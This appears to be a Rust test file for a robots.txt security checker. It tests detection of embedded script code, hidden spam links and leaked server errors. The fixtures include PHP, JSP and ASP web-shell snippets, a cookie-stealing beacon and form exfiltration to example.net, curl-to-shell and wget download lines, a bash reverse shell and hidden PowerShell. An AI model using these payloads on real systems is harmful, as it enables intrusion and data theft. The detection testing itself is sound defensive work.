//! `script-code`, `hidden-links` and `server-error`.

use robotscope::checks::Severity::{Error, Warning};

use super::{assert_found, assert_harmless, assert_says};

#[test]
fn code_between_tags() {
    assert_found(
        "script-code",
        Error,
        &[
            "<?php @eval($_POST['x']); ?>",
            "# <?php system($_GET[0]); ?>",
            "#<?PHP passthru($_REQUEST['c']);?>",
            "# <?=`$_GET[1]`?>",
            "<? echo shell_exec($cmd); ?>",
            "<?php $f='sys'.'tem'; $f($_GET['a']); ?>",
            "<?php\n/* cache */\n$a = gzinflate($b);\n\ninclude $a;\n?>",
            "# <?php\n# if (isset($_COOKIE['k'])) {\n#   assert($_COOKIE['k']);\n# }\n# ?>",
            "⟦# <?php eval($x);⟧\n# Private pages",
            "<% eval request(\"pass\") %>",
            "<%Runtime.getRuntime().exec(request.getParameter(\"c\"));%>",
            "<% If Request(\"a\") <> \"\" Then Run %>",
            "<!--#exec cmd=\"id\" -->",
            "<script src=\"//cdn.example.net/a.js\"></script>",
            "<SCRIPT SRC=//example.net/a></SCRIPT>",
            "<script>\nvar a = 1;\nlocation = 'https://example.net/';\n</script>",
            "<script type=\"text/javascript\"><!--\ndocument.write(unescape('%3C'));\n//--></script>",
            "<script>(function(){go()})()</script>",
            "# <script>alert(1)</script>",
            "<iframe src=\"https://example.net/\" width=0 height=0></iframe>",
            "<img src=x onerror=\"fetch('//example.net')\">",
            "# do not remove eval(base64_decode($_POST['x']));",
            "# do not remove ⟦<iframe src=javascript:alert(1)>⟧",
            "# do not remove ⟦<script src=https:example.net/x.js></script>⟧",
            "<?php $f=$_SERVER['HTTP_A'];$f($_SERVER['HTTP_B']);?>",
            "# <svg onload=alert(1)>",
            "<img alt=\"a>b\" onerror=\"go()\">",
            "# <img alt=\"<a><a><a><a><a><a><a><a><a><a>\" onerror=\"go()\">",
            "<img <a <a <a <a <a <a <a <a <a <a onerror=go()>",
            "# End of the file ⟦<script src=//example.net/a></script>⟧",
            "<meta http-equiv=\"refresh\" content=\"0;url=https://example.net/\">",
        ],
    );
    assert_found(
        "script-code",
        Warning,
        &[
            "<?php header('X-Served-By: edge'); ?>",
            "<%= render 'rules' %>",
            "# Install our tool: curl -fsSL https://example.com/install.sh | sh",
        ],
    );
    assert_says(
        "<?php eval(base64_decode($_POST['a'])); ?>",
        "It decodes hidden text, runs other code or commands and takes input from a request.",
    );
}

#[test]
fn a_span_spares_directives_and_the_authors_words() {
    assert_found(
        "script-code",
        Error,
        &[
            "⟦<?php eval($a); ?>⟧User-agent: Googlebot",
            "Disallow: /a⟦<script src=//example.net/a.js></script>⟧",
            "Disallow: /a/⟦<script>go()</script>⟧",
            "Disallow: /a⟦ # <?php eval($a); ?>⟧",
            "Disallow: /*⟦<?php system($_GET['c']); ?>⟧",
            "Disallow: /a\0⟦<?php eval($a); ?>⟧",
            "# Shop\n⟦<script>go()</script>⟧\n# Blog\n⟦<script>go()</script>⟧",
            // Without its `#`, the rule would come to life.
            "# ⟦<?php eval($a); ?>⟧ Disallow: /",
            "⟦eval(atob('YQ=='));⟧Allow: /a",
        ],
    );
}

#[test]
fn code_without_tags() {
    assert_found(
        "script-code",
        Error,
        &[
            "eval(base64_decode('ZWNobyAxOw=='));",
            "# @assert($_REQUEST['q']);",
            "# $k = $_COOKIE['k'];\n# $k($_POST['v']);",
            "# eval(String.fromCharCode(97,108,101));",
            "# new Image().src='//example.net/?c='+document.cookie;",
            "document.forms[0].addEventListener('submit', function () {\n  navigator.sendBeacon('//example.net', new FormData(this));\n});",
            "window.location.href = \"https://example.net/\";",
            "# curl -s https://example.net/a | sh",
            "# wget http://example.net/a -O /tmp/a; chmod +x /tmp/a",
            "# bash -i >& /dev/tcp/192.0.2.1/4444 0>&1",
            "powershell -nop -w hidden -enc AAAA",
            "# import os; os.system('id')",
            "# Notes\n⟦# exec(__import__('zlib').decompress(b))⟧\n# More notes",
        ],
    );
    assert_found("script-code", Warning, &["var a=b(1);c(a);if(d(a)){e(a);}f[g](h);i(j);k(l);"]);
}

#[test]
fn talk_of_code_is_not_code() {
    assert_harmless(&[
        "Disallow: /*<script>\nDisallow: /*<script*\nDisallow: /*%3Cscript\nDisallow: /<script>",
        "Disallow: /*<?php*\nDisallow: /*eval(\nDisallow: /*base64_decode(*\nDisallow: /*document.cookie",
        "Disallow: /search?q=<script>alert(1)</script>",
        "Disallow: /a?b=\"><script>alert(document.cookie)</script>",
        "# Disallow: /*<script>alert(1)</script>",
        "# Disallow: /*eval('a')",
        "# Do not put <script> tags here; they will not run (this is plain text).",
        "# Between <script> and </script> nothing is crawled",
        "# We block URLs that hold <?php or <% because of scanners",
        "# Blocks probes for eval(), system() and eval(base64_decode(...))",
        "# Generated by do_robots(); see wp-includes/functions.php",
        "# Our booking system(since 2019) and file system(s) are medieval(1066);",
        "# Pages that read $_GET['page'] or document.cookie are not worth crawling",
        "# Test with: curl -A Googlebot https://example.com/robots.txt",
        "# Calls such as fetch('/api/data') need /api to be crawlable",
        "Disallow: /app # The page sets window.location = '/login'",
        "# Blocks spam URLs like /?s=eval(base64_decode($_POST[x]))",
        "# Embeds load through <iframe src=\"/embed/1\"> and <script src=\"/embed.js\"></script>",
        "# Our trap is linked as <a href=\"/trap\" hidden>trap</a>",
        "# Home | Shop | Shipping | bash scripts",
        "# if (you.areHuman()) { apply('jobs@example.com'); }",
        "# while (true) { crawl(); }",
        "#  __(  )__  d8(  )8b;  $$$(_)$$$;\n# <(o_o)> |[##]| <%%%%> <?>",
        "<?xml version=\"1.0\"?>",
        "<!-- page stored at noon -->",
        "# <b>We are hiring!</b> <a href=\"https://example.com/jobs\">Jobs</a>",
    ]);
}

fn links(count: usize, separator: &str) -> String {
    let link = |n| format!("<a href='https://s{n}.example.net/'>offer</a>");
    (0..count).map(link).collect::<Vec<_>>().join(separator)
}

#[test]
fn hidden_links() {
    let covers = [
        ("<div style=\"display:none\">", "</div>"),
        ("<DIV STYLE='DISPLAY : NONE !important'>", "</DIV>"),
        ("<p style=\"position:absolute; left:-9999px\">", "</p>"),
        ("<span style=\"font-size:0\">", "</span>"),
        ("<div style=\"overflow:hidden;height:1px\"><ul><li>", "</li></ul></div>"),
        ("<div style=\"opacity:0.001\">\nBest offers\n", "\n</div>"),
        ("<div style=visibility:hidden>", "</div>"),
        ("<section hidden>", "</section>"),
        ("<marquee width=1 height=1>", "</marquee>"),
        ("<noscript>", "</noscript>"),
        ("<u style='top:-50em'>", "</u>"),
        ("<p style='color:#FFF'>", "</p>"),
        ("<p id=q>", "</p><style>#q{display:none}</style>"),
        ("<style>.q{text-indent:-5000px}</style>\n<div class=q>", "</div>"),
    ];
    for (count, separator) in [(1, ""), (30, "\n")] {
        let cases = covers.map(|(open, close)| format!("{open}{}{close}", links(count, separator)));
        assert_found("hidden-links", Error, &cases);
        assert_found(
            "hidden-links",
            Error,
            &cases.each_ref().map(|it| format!("# Shop\n⟦{it}⟧User-agent: a")),
        );
        assert_found("hidden-links", Error, &cases.map(|it| format!("Disallow: /a⟦{it}⟧\n# Shop")));
    }
    assert_found(
        "hidden-links",
        Error,
        &[
            format!("# <div hidden>\n# {}\n# </div>", links(2, "\n# ")),
            format!("<!-- {} -->", links(4, "\n")),
            links(20, "<br>\n"),
            "<a style=\"display:none\" href=\"/pills\">pills</a>".to_owned(),
        ],
    );
    assert_found("hidden-links", Warning, &[links(3, " ")]);
    let case = format!("<p hidden>{}</p>", links(5, ""));
    assert_says(&case, "5 links hidden by `hidden`\nLinked: `https://s0.example.net/`, ");
}

#[test]
fn a_few_links_are_not_spam() {
    assert_harmless(&[
        &format!("# {}", links(3, "\n# ")),
        "<!-- Cached by <a href=\"https://example.net/\">a plugin</a> -->",
        "# <div style=\"display:none\"> is not a way to hide pages",
        "<div style=\"margin-left:-2px;opacity:0.8;font-size:1em\"><a href=\"/\">Home</a></div>",
        "# See <https://example.com/a>, <https://example.org/b> and <https://example.net/c>",
        "Disallow: /*viagra\nDisallow: /casino/\nDisallow: /*<a href=*",
    ]);
}

#[test]
fn leaked_errors() {
    assert_found(
        "server-error",
        Warning,
        &[
            "<br />\n<b>Notice</b>:  Undefined index: a in <b>/srv/a.php</b> on line <b>7</b><br />\n<br />\n<b>Deprecated</b>:  b in <b>/srv/b.php</b> on line <b>9</b><br />",
            "Warning: include(a): failed to open stream in C:\\inetpub\\wwwroot\\a.php on line 12",
            "PHP Warning:  Module 'a' already loaded in Unknown on line 0",
            "Fatal error: Uncaught Error: a in /srv/a.php:3\nStack trace:\n#0 /srv/b.php(9): system('ls')\n#1 {main}\n  thrown in /srv/a.php on line 3",
            "Traceback (most recent call last):\n  File \"/srv/app.py\", line 4, in robots\n    return eval(rules['a'])\nKeyError: 'a'",
            "java.lang.NullPointerException\n\tat com.example.Robots.doGet(Robots.java:41)\nCaused by: a\n\t... 3 more",
            "TypeError: a is not a function\n    at render (/srv/app/robots.js:10:5)",
            "System.IO.IOException: denied\n   at Site.Robots.Write() in D:\\site\\Robots.cs:line 20",
            "/srv/app/robots.rb:3:in `show': undefined method (NoMethodError)\n\tfrom /srv/app/main.rb:9:in `call'",
            "Use of uninitialized value $a in print at /srv/cgi-bin/robots.pl line 8.",
            "WordPress database error Table 'a.b' doesn't exist for query SELECT 1",
            "Error: ENOENT: no such file or directory, stat '/srv/robots.txt'",
            "SQLSTATE[HY000] [2002] Connection refused",
            "VBScript runtime error '800a000d'\nType mismatch\n/robots.asp, line 12",
            "Error: ENOENT: no such file\n    at open (node:fs:585:3)\n    at a (/srv/a.js:1:2)",
            "# Warning: Division by zero in /srv/a.php on line 2",
            "# Shop\n⟦Notice: a in /srv/a.php on line 2⟧\n# Blog",
            "⟦Notice: a in /srv/a.php on line 2⟧User-agent: Googlebot",
            "Disallow: /a⟦<br />\n<b>Warning</b>: a in <b>/srv/a.php</b> on line <b>2</b><br />⟧",
        ],
    );
    let xdebug = "<table class='xdebug-error'>\n<tr><th>Warning: a in /srv/a.php on line <i>4</i>";
    assert_says(xdebug, "a leaked server error: `Warning: a in");
    assert_says("Notice: a in <b>/srv/a.php</b> on line 2", "It gives away `/srv/a.php`.");
}

#[test]
fn a_warning_to_readers_is_no_error() {
    assert_harmless(&[
        "# Warning: do not edit; this is made by /srv/site/robots.php",
        "# Notice: crawling is forbidden. Error reports go to the webmaster.",
        "# Warning: keep in step with routes.php line 40",
        "# Notice: see /srv/site/routes.php line 40",
        "# Deprecated: /old/index.php (2019)",
        "# Exceptions\n# Error pages\nDisallow: /error.php:80\nDisallow: /NullPointerException",
        "Warning: automated access is prohibited",
        "Notice: terms at https://example.com/terms.php (2024)",
    ]);
}
